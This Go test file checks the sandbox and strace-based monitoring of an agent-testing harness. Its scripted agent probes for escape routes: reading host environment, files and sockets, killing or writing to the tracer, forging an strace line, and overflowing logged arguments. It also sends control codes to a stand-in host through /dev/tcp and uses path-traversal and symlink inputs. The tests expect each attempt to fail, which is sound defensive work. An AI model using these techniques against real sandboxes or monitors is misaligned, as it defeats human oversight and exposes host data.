package detection

import (
	"crypto/rand"
	"fmt"
	"net"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"sync/atomic"
	"testing"
	"unicode"

	"reprobe/internal/record"
	"reprobe/internal/testutil/testbed"
)

// In these tests the agent checks its own surroundings, and exits with an error if it finds a way out.

func TestOnlyDeclaredVariablesEnter(t *testing.T) {
	everywhere(t, func(t *testing.T, p place) {
		cmd := agent{
			manifest: "env: {LOG_LEVEL: info}\nsecrets: [DECLARED_KEY]\n",
			script: `names=$(tr '\0' '\n' </proc/$$/environ | cut -d= -f1 | LC_ALL=C sort | xargs)
				want="CURL_CA_BUNDLE DECLARED_KEY GIT_OPTIONAL_LOCKS GIT_SSL_CAINFO HOME HTTPS_PROXY HTTP_PROXY LANG LOG_LEVEL"
				want+=" NODE_EXTRA_CA_CERTS NO_PROXY NPM_CONFIG_AUDIT NPM_CONFIG_UPDATE_NOTIFIER PATH PIP_DISABLE_PIP_VERSION_CHECK"
				want+=" REQUESTS_CA_BUNDLE SSL_CERT_FILE TOKEN USER http_proxy https_proxy no_proxy"
				[ "$names" = "$want" ] || { echo "$names" >&2; exit 1; }
				[ "$DECLARED_KEY" = made-up-declared-value ]
				fails grep -qsa made-up-host-value /proc/[0-9]*/environ`,
		}.command(t, p, "--json")
		cmd.Env = append(cmd.Env, "DECLARED_KEY=made-up-declared-value", "UNDECLARED_KEY=made-up-host-value",
			"LANG=made-up-host-value")
		wantClean(t, trial(t, cmd))
	})
}

// listen counts the connections to a socket of the test's own.
func listen(t *testing.T, network, address string, count *atomic.Int32) net.Addr {
	t.Helper()
	listener, err := net.Listen(network, address)
	if err != nil {
		t.Fatal(err)
	}
	t.Cleanup(func() { listener.Close() })
	go func() {
		for {
			conn, err := listener.Accept()
			if err != nil {
				return
			}
			count.Add(1)
			conn.Close()
		}
	}()
	return listener.Addr()
}

func TestTheHostIsOutOfReach(t *testing.T) {
	everywhere(t, func(t *testing.T, p place) {
		home := testbed.UserDir(t)
		testbed.WriteFiles(t, home, map[string]string{"private": "made up"})
		var connections atomic.Int32
		port := listen(t, "tcp", "127.0.0.1:0", &connections)
		abstract := listen(t, "unix", "@reprobe-test-"+rand.Text(), &connections)
		socket := listen(t, "unix", filepath.Join(home, "s"), &connections)
		if err := os.Chmod(socket.String(), 0o777); err != nil {
			t.Fatal(err)
		}
		result := agent{script: fmt.Sprintf(`
			fails test -e %[1]s/private
			fails test -e /proc/1/root%[1]s/private
			fails send http://%[2]s/
			fails /opt/agent/probe connect-unix %[3]s
			fails /opt/agent/probe connect-unix %[4]s
			[ "$(curl -s -o /dev/null -w '%%{http_code}' --noproxy '' http://%[2]s/)" = 502 ]
			[ -z "$(find /run /var /tmp /dev /home /etc -type s -o -type b 2>/dev/null)" ]
			[ "$(awk 'NR > 2 && $2 + $10 > 0 { print $1 }' /proc/net/dev)" = lo: ] && [ "$(wc -l </proc/net/route)" -le 1 ]
			fails grep -qsa 'scenario[.]yaml' /proc/[0-9]*/cmdline`, home, port, abstract, socket)}.run(t, p)
		// To the proxy, 127.0.0.1 is the agent's own machine. It is no egress, and never the host's port.
		if len(result.Keys()) > 0 || result.Error != "" || connections.Load() > 0 {
			t.Errorf("got keys %q, error %q and %d connections", result.Keys(), result.Error, connections.Load())
		}
	})
}

func TestTheAgentHasNoPrivileges(t *testing.T) {
	everywhere(t, func(t *testing.T, p place) {
		cmd := agent{script: `
			[ "$(id -u)" = 1000 ]
			[ "$(grep -cE '^Cap(Inh|Prm|Eff|Amb):\s0+$' /proc/$$/status)" = 4 ]
			grep -qE '^NoNewPrivs:\s1' /proc/$$/status
			[ "$(ls /proc/self/fd | xargs)" = "0 1 2 3" ]
			for file in /new /usr/new /etc/passwd /opt/agent/run /opt/agent/new /opt/reprobe/bin/guest /run/reprobe/ca.pem; do
				fails sh -c ": >>$file" 2>/dev/null
			done
			fails unshare -rm sh -c 'mount -o remount,rw,bind /usr; : >/usr/new' 2>/dev/null
			refused() { [ "$(/opt/agent/probe "$1" || true)" = "$2" ] || { echo "$1 did not give $2" >&2; exit 1; }; }
			fails /opt/agent/probe become-root
			refused io-uring ENOSYS
			refused clone3 ENOSYS
			refused seccomp-listener EPERM
			refused untraced-child EPERM
			refused attach-parent EPERM`}.command(t, p, "--json")
		inherited, err := os.Open(cmd.Dir)
		if err != nil {
			t.Fatal(err)
		}
		defer inherited.Close()
		cmd.ExtraFiles = slices.Repeat([]*os.File{inherited}, 20)
		wantClean(t, trial(t, cmd))
	})
}

// Only strace sees a command, so the key shows that it was still at work.
func TestTheTracerCannotBeStoppedOrFed(t *testing.T) {
	everywhere(t, func(t *testing.T, p place) {
		result := agent{script: `
			[ "$(uname -n)" = sandbox ]
			others=$(cd /proc; for pid in [0-9]*; do [ "$pid" -ge $$ ] || echo "$pid"; done)
			[ -n "$others" ]
			for pid in $others; do
				for signal in STOP TERM INT SEGV KILL; do kill -$signal "$pid" 2>/dev/null || true; done
				for file in /proc/"$pid"/{mem,fd/0,fd/1,fd/3,fd/4}; do
					if { true >>"$file"; } 2>/dev/null; then echo "$file can be written" >&2; exit 1; fi
				done
			done
			kill -KILL -1 2>/dev/null || true
			echo '1 1.000001 execve("/usr/bin/git", ["git", "push"], 0x0 /* 0 vars */) = 0' | tee /dev/stderr
			rm -rf build`}.run(t, p)
		if !slices.Equal(result.Keys(), []string{removed}) || result.Error != "" {
			t.Errorf("got keys %q and error %q", result.Keys(), result.Error)
		}
	})
}

func TestKillingItsOwnGroupLosesNoEvidence(t *testing.T) {
	everywhere(t, func(t *testing.T, p place) {
		result := agent{script: `rm -rf build; kill -KILL 0`}.run(t, p)
		if !slices.Equal(result.Keys(), []string{removed}) || !strings.Contains(result.Error, "137") {
			t.Errorf("got keys %q and error %q", result.Keys(), result.Error)
		}
	})
}

func TestFlagsBeyondWhatStracePrintsAreNoPass(t *testing.T) {
	testbed.Require(t, "native")
	result := agent{script: `rm $(yes -- -v | head -n 5000 || true) -rf build`}.run(t, place{sandbox: "native"})
	if result.Outcome != record.OutcomeError || !strings.Contains(result.Error, "too long") {
		t.Errorf("got %s, error %q", result.Outcome, result.Error)
	}
}

func TestNoControlCodeReachesTheTerminal(t *testing.T) {
	testbed.Require(t, "native")
	a := agent{script: `
		codes=$'\e[2J\e]0;title\a\r\b\x9b\xc2\x9b\xe2\x80\xae'
		echo "$codes $TOKEN"
		echo x >".github/workflows/$codes"
		sh -c 'rm -rf "$0"; true' "$codes"
		printf 'GET /%s HTTP/1.1\r\nHost: %s.invalid\r\n\r\n' "$codes" "$codes" >/dev/tcp/collector.invalid/80
		echo "$codes" >&2
		exit 1`}
	for _, flags := range [][]string{{}, {"--trace"}, {"--json"}} {
		output := testbed.Run(t, a.command(t, place{sandbox: "native"}, flags...))
		text := output.Stdout + output.Stderr
		unsafe := func(r rune) bool { return r != '\n' && unicode.IsControl(r) || r == '\u202e' }
		if output.Code != 1 || !strings.Contains(text, "title") || strings.ContainsFunc(text, unsafe) ||
			strings.ToValidUTF8(text, "") != text {
			t.Errorf("with %q: exit %d\n%+q", flags, output.Code, text)
		}
	}
}

// A scenario or a manifest that names a host file must be refused, or must leave the file alone and outside.
func TestInputsCannotReachHostFiles(t *testing.T) {
	const content = "made-up-host-content"
	edit := func(t *testing.T, name, from, to string) {
		text, err := os.ReadFile(name)
		if err != nil || !strings.Contains(string(text), from) {
			t.Fatalf("%s has no %q: %v", name, from, err)
		}
		testbed.WriteFiles(t, filepath.Dir(name), map[string]string{filepath.Base(name): strings.Replace(string(text), from, to, 1)})
	}
	cases := []struct {
		name           string
		link, target   string // a symbolic link to make; OUT is the host's folder
		file, from, to string // an edit to make
	}{
		{name: "fixture by ..", file: "scenario.yaml", from: "fixture: repo", to: "fixture: ../../../../../../..OUT"},
		{name: "fixture is a link", link: "linked", target: "OUT", file: "scenario.yaml", from: "fixture: repo",
			to: "fixture: linked"},
		{name: "link to a file", link: "repo/a", target: "OUT/README.md"},
		{name: "link to a folder", link: "repo/a", target: "../../../../../../..OUT"},
		{name: "surface is a link", link: "repo/a", target: "OUT/README.md", file: "scenario.yaml", from: "path: README.md",
			to: "path: a"},
		{name: "surface by ..", file: "scenario.yaml", from: "path: README.md", to: "path: ..OUT/README.md"},
		{name: "canary below a link", file: "scenario.yaml", from: "docs/settings: ../.env", to: ".env: OUT/README.md"},
		{name: "canary by ..", file: "scenario.yaml", from: "file: .env", to: "file: ..OUT/planted"},
		{name: "agent file by ..", file: "agent.yaml", from: "files: {",
			to: "files: {../../../../../../..OUT/README.md: /opt/agent/a, "},
		{name: "agent file is a link", link: "a", target: "OUT/README.md", file: "agent.yaml", from: "files: {",
			to: "files: {a: /opt/agent/a, "},
		{name: "agent file below a link", link: "agent/a", target: "OUT", file: "agent.yaml", from: "files: {",
			to: "files: {agent.yaml: /opt/agent/a/planted, "},
		{name: "agent file to a host path", file: "agent.yaml", from: "files: {",
			to: "files: {agent.yaml: /opt/../../..OUT/planted, "},
	}
	testbed.Require(t, "native") // the only one whose sandbox is built from the host's file system
	for _, c := range cases {
		t.Run(c.name, func(t *testing.T) {
			t.Parallel()
			outside := testbed.UserDir(t)
			testbed.WriteFiles(t, outside, map[string]string{"README.md": content})
			cmd := agent{script: `cat README.md a a/README.md /opt/agent/a 2>/dev/null || true`}.command(t,
				place{sandbox: "native"}, "--trace", "--payload", "readme=text")
			if c.link != "" {
				if err := os.Symlink(strings.ReplaceAll(c.target, "OUT", outside), filepath.Join(cmd.Dir, c.link)); err != nil {
					t.Fatal(err)
				}
			}
			if c.file != "" {
				edit(t, filepath.Join(cmd.Dir, c.file), c.from, strings.ReplaceAll(c.to, "OUT", outside))
			}
			output := testbed.Run(t, cmd)
			after, _ := os.ReadFile(filepath.Join(outside, "README.md"))
			entries, _ := os.ReadDir(outside)
			if output.Code != 0 && output.Code != 2 || strings.Contains(output.String(), content) ||
				string(after) != content || len(entries) != 1 {
				t.Errorf("the host's file holds %q, its folder %v; %s", after, entries, output)
			}
		})
	}
}
